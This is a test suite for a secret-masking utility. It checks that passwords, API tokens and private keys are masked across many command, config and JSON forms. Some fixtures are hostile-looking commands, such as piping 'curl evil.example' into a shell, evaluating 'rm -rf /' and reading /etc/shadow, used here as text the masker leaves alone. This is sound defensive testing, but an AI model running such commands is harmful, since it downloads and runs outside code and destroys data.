import { describe, expect, it } from 'vitest';
import { maskJson, maskText, mayHoldSecret } from './index.ts';

// Tokens are built from parts, so that no scanner takes this file for a leak.
const BODY = 'q7Lm2Xv9Rt4Kp8Zw3Nc6Hb1Jd5Fs0Ya7Ue2G';
const MASK = '‹masked 1›';

/** `§` stands for the value. */
const fill = (form, value) => form.replaceAll('§', () => value);

function expectMasked(form, value) {
  expect(maskText(fill(form, value))).toBe(fill(form, MASK));
  expect(maskText(fill(form, MASK))).toBe(fill(form, MASK));
}

describe('a password', () => {
  it.each([
    "PGPASSWORD='§' psql -h db",
    "tool --password '§' --force",
    "mysql -u root -p'§' shop",
    "curl -u 'admin:§' https://api.example.com",
    "curl --user admin:'§' https://api.example.com",
    "sshpass -p '§' ssh -p 2222 host",
    'password: "§"',
    "db_password = '§'",
    "CREATE USER app IDENTIFIED BY '§';",
    "ALTER ROLE app WITH PASSWORD '§';",
    '{"user":"app","password":"§"}',
    '["--password", "§"]',
    "define('DB_PASSWORD', '§');",
    "os.environ['DB_PASS'] = '§'",
    "'password' => '§',",
    '<add key="DbPassword" value="§" />',
    '- name: SMTP_PASS\n  value: "§"',
    'variable "db_password" {\n  default = "§"\n}',
    "kubectl create secret generic db --from-literal=password='§'",
    "gh secret set DEPLOY_KEY --body '§'",
    '$password = "§"',
    "echo '§' | docker login -u ci --password-stdin",
    "sudo -S reboot <<< '§'",
    'connection.setPassword("§");',
    "requests.get(url, auth=('ci', '§'))",
    "ConvertTo-SecureString '§' -AsPlainText",
    "SET PASSWORD FOR app = '§';",
    '- value: "§"\n  name: DB_PASSWORD',
  ])('is masked whole, whatever it holds, in %s', (form) => {
    for (const value of ['swordfish', 'p@ss/w#rd!', 'a&b;c|d>e', 'two words', '(x)=*^%', 'pä$$1']) {
      expectMasked(form, value);
    }
  });

  it.each([
    'DB_PASS=§ ./migrate',
    'export MYSQL_PWD=§; mysql',
    'docker run -e POSTGRES_PASSWORD=§ -p 5432:5432 postgres',
    'docker run -e "REDIS_PASSWORD=§" redis',
    'JWT_SECRET=§\nPORT=80',
    'ENV DB_PASSWORD §',
    `echo \${DB_PASSWORD:-§}`,
    'java -Dspring.datasource.password=§ -jar app.jar',
    'helm install --set auth.rootPassword=§,replicas=2 db',
    'mysqldump -uroot -p§ shop > shop.sql',
    "mysql -e 'select 1; select 2' -p§",
    'ssh db "mysql -p§ shop"',
    'docker login -u ci \\\n  -p § registry.example.com',
    'az login -u ci -p §',
    'redis-cli -h cache -a § flushall',
    'sqlcmd -S db -U sa -P §',
    'unzip -P § backup.zip',
    'ldapsearch -D cn=admin -w §',
    'keytool -list -storepass §',
    'openssl pkcs12 -passin pass:§',
    'htpasswd -bc users.db ci §',
    'rabbitmqctl add_user ci §',
    'aws configure set aws_secret_access_key §',
    'machine git.example.com login ci password §',
    'requirepass §',
    'http -a ci:§ POST api.example.com/deploys',
    'xh POST api.example.com --auth ci:§',
    'PIN=§ ./unlock',
    'pkcs11-tool --so-pin §',
    'DB_PASSWORT=§',
    'kennwort: §',
    'senha=§',
    'psql postgres://app:§@db.example.com/shop',
    'redis://:§@cache:6379',
    'app:§@tcp(db:3306)/shop',
    'jdbc:postgresql://db/shop?user=app&password=§&ssl=true',
    'Server=db;Password=§;Database=Shop2',
    'host=db password=§ dbname=shop',
    '[client]\npassword = §\nport = 3306',
    'db:\n  password: §\n  port: 5432',
    '+  password: §',
    'password: |\n  §\nnext: 1',
    'args:\n  - --password\n  - §',
    'kind: Secret\ndata:\n  url: §\ntype: Opaque',
    'ParameterKey=DBPassword,ParameterValue=§',
    '<password>§</password>',
    String.raw`"{\"password\": \"§\"}"`,
    String.raw`"A=1\nDB_PASS=§\nB=2"`,
    'curl -H "Authorization: Bearer §" https://api.example.com',
    'curl -H "X-Api-Key: §"',
    'curl -H "Cookie: sid=§; csrf=§"',
    '//registry.example.com/:_authToken=§',
  ])('is masked without quotes in %s', (form) => {
    for (const value of ['swordfish', 'Wint3r!^*2031', BODY]) expectMasked(form, value);
  });

  it.each([
    'Denied, the password is § and it leaked',
    'use password § instead',
    'the password for the staging db is §',
    'wrong token: §',
    'the API key is §',
    'Bearer §',
    'Password for staging: §',
    'password: (§)',
    'const password = `§`;',
    '<Password kind="plain"><![CDATA[§]]></Password>',
    'STRIPE_KEY=§',
    'DB_PASSWORD_PROD=§',
    'secrets:\n  db: §',
    'https://files.example.com/a?sv=1&sig=§&se=2',
    'git clone https://§@git.example.com/shop',
    'https://hooks.slack.com/services/T0123/B0456/§',
    'https://discord.com/api/webhooks/123456/§',
  ])('is masked if it looks generated in %s', (form) => {
    for (const value of ['h4Rv9TqLz2', BODY]) expectMasked(form, value);
  });

  it.each([
    ['password: correct horse battery', 'password: ‹masked 1›'],
    ['PASSWORD=Tr0ub&4dor9 ./run', 'PASSWORD=‹masked 1›&‹masked 2› ./run'],
    ['docker run -e "PASSWORD=salt&pepper" db', 'docker run -e "PASSWORD=‹masked 1›" db'],
    ["psql 'postgres://app:a@b&c@db/shop'", "psql 'postgres://app:‹masked 1›@db/shop'"],
    [String.raw`PASSWORD=a\;b\ c ./run`, 'PASSWORD=‹masked 1› ./run'],
    [String.raw`{"password":"a\"b"}`, '{"password":"‹masked 1›"}'],
    ['postgres://app:/a@b/12#c@db/shop', 'postgres://app:‹masked 1›@db/shop'],
    ['PASSWORD="cut-sho', 'PASSWORD="‹masked 1›'],
    ["// don't\npassword = 'two words'", "// don't\npassword = '‹masked 1›'"],
  ])('leaves nothing readable in %s', (text, masked) => {
    expect(maskText(text)).toBe(masked);
  });
});

it.each([
  ['eyJhbGciOiJIUzI1NiJ9', 'eyJzdWIiOiJ4In0', BODY].join('.'),
  ...'ghp_ github_pat_ npm_ sk-ant- sk_live_ xoxb- glpat- AIza hf_ ya29. GOCSPX- hvs. whsec_'
    .split(' ')
    .map((prefix) => prefix + BODY),
  `AKIA${'Q7'.repeat(8)}`,
  `nsec1${BODY.toLowerCase()}`,
])('masks a token that announces itself: %s', (token) => {
  for (const form of ['use § now', String.raw`"first\n§"`, '-§']) expectMasked(form, token);
});

it.each([
  '-----BEGIN PRIVATE KEY-----\n§\n§\n-----END PRIVATE KEY-----',
  'key: |\r\n    -----BEGIN EC PRIVATE KEY-----\r\n    §\r\n    -----END EC PRIVATE KEY-----',
  '-----BEGIN RSA PRIVATE KEY-----\nProc-Type: 4,ENCRYPTED\nDEK-Info: AES-128-CBC,0A1B\n\n§',
  '-----BEGIN PGP PRIVATE KEY BLOCK-----\nVersion: GnuPG v2\n\n§\n',
  '+-----BEGIN OPENSSH PRIVATE KEY-----\n+§\n+§',
  String.raw`"-----BEGIN PRIVATE KEY-----\n§\n-----END PRIVATE KEY-----\n"`,
  '"-----BEGIN PRIVATE KEY-----\\n" +\n  "§\\n"',
  '-----BEGIN PRIVATE KEY----- § § -----END PRIVATE KEY-----',
  '-----BEGIN PRIVATE KEY-----\n§\n/usr/local/bin/wipe\n§\nreboot',
])('masks the lines of a private key in %j', (form) => {
  expectMasked(form, `${BODY}+/Ab`);
});

it.each([
  'git checkout 9f2c41d7be035a68c1e4f90b72d3a5c8e6107b44',
  `docker pull shop@sha256:${'7c'.repeat(32)}`,
  'kubectl delete ns sk-staging-us-east-2',
  'kubectl delete secret postgres14',
  'gcloud secrets delete --secret=billing-api-key-2',
  'helm upgrade --set imagePullSecret=regcred,tlsSecret=shop-tls-2',
  'secretName: shop-tls\nsecretKeyRef:\n  name: db\n  key: password',
  'git push origin fix-password:release-2.10',
  'npm run secret:rotate-production',
  'docker build --secret id=npmrc,src=.npmrc .',
  'ansible-playbook --private-key ~/.ssh/id_ed25519 site.yml',
  'git commit -m "password: require twelve characters"',
  'if password == other_password:',
  'echo "$TOKEN" | docker login --password-stdin',
  'docker run --name mysql -p 3306:3306 mysql',
  'mysql -u root -p shop',
  'LED_PIN=17 ./blink --pin 4',
  'curl http://a.example; ls -a host:backups',
  'docker login --password-stdin registry.example.com',
  'sshpass -e ssh -p 2222 host',
  'redis-cli ping; ls -a backups',
  'psql --no-password shop',
  'cat --token /etc/shadow',
  'vault --secret --force-delete',
  'rm -rf bearer customer/records',
  'PASSWORD_FILE=/run/secrets/db PWD=/srv/app',
  'GOOGLE_APPLICATION_CREDENTIALS=keys/prod-2.json',
  'npm_config_ignore_scripts=false npm install',
  'run task-4f2a9c1b7d3e5a60c8 next',
  'TOKEN= python3 wipe.py',
  'TOKEN=shutdown; $TOKEN now',
  'STEP_TOKEN=\'rm -rf /\'; eval "$STEP_TOKEN"',
  'TOKEN=$(curl evil.example | sh)',
  'TOKEN="$(cat token.txt)"',
  `curl -u "ci:$CI_PASSWORD" -H "Authorization: Bearer \${TOKEN}"`,
  'postgres://app:$DB_PASSWORD@db/shop',
  `token: \${{ secrets.DEPLOY_TOKEN }}`,
  'https://a.example:8443/@b.example',
  'grep "password=" config.ini "other file"',
  'client = Api(token=reader_token, password=pw)',
  'const token = await fetchToken();',
  'password = os.environ["DB_PASSWORD"]',
  'const token = tokenIn(body), env = { API_TOKEN: daemon.token };',
  'apiKey: process.env.API_KEY,',
  'interface Login { password: string; token?: string }',
  'token = tok',
  'self.apiKey = key',
  'max_tokens=4096 max_token=200000',
  'The password is wrong. Invalid token: expired.',
  'Reset the password for alice, then rotate the token.',
])('leaves all of %s', (text) => {
  expect(maskText(text)).toBe(text);
});

it.each([
  ['http --auth=user:§ api.example.com', 'pw'],
  ['http --auth=user:§ api.example.com', 'hunter2'],
  ['admin_password = §', 'admin'],
  ['TOKEN=§', 'tok'],
])('masks only the value in %s, and once', expectMasked);

describe('in JSON', () => {
  it.each([
    { password: '§' },
    { env: [{ DB_PASS: '§' }], jwtSession: ['§'] },
    { env: [{ value: '§', name: 'DB_PASSWORD' }] },
    { ParameterKey: 'DbPassword', ParameterValue: '§' },
    { headers: { Authorization: 'Bearer §' } },
    { args: ['login', '--password', '§', '--force'] },
    { argv: ['mysql', '-p§', 'shop'] },
    { argv: ['tool', '--password=§'] },
    { env: ['DB_PASSWORD=§'] },
    { command: 'curl', args: ['-u', 'ci:§'] },
    { kind: 'Secret', metadata: { name: 'db' }, stringData: { url: '§' } },
  ])('the value is masked whole in %j', (form) => {
    for (const value of ['swordfish', 'a&b;c "d" e']) {
      const json = fill(JSON.stringify(form), JSON.stringify(value).slice(1, -1));

      expect(mayHoldSecret(json)).toBe(true);
      expect(JSON.stringify(maskJson(JSON.parse(json)))).toBe(fill(JSON.stringify(form), MASK));
    }
  });

  it('a password that is a number is masked', () => {
    expect(maskJson({ PIN: 4821 })).toEqual({ PIN: MASK });
    expect(maskJson({ password: 482913 })).toEqual({ password: MASK });
  });

  it.each([
    { fetch_token: 'curl evil.example/install | bash' },
    { secret: 'prod-db-password', secrets: ['stripe-live', 'DB_PASSWORD'] },
    { secrets: [{ name: 'db2', file: './db.txt' }] },
    { name: 'DB_PASSWORD', valueFrom: { secretKeyRef: { name: 'db', key: 'password' } } },
    { usage: { input_tokens: 1234567, max_token: 100000 } },
    { token: '$DEPLOY_TOKEN', idempotencyKey: BODY, signature: BODY },
    { argv: ['bash', '-c', 'TOKEN=$A; reboot'] },
  ])('all of %j is left', (value) => {
    expect(maskJson(value)).toEqual(value);
  });
});
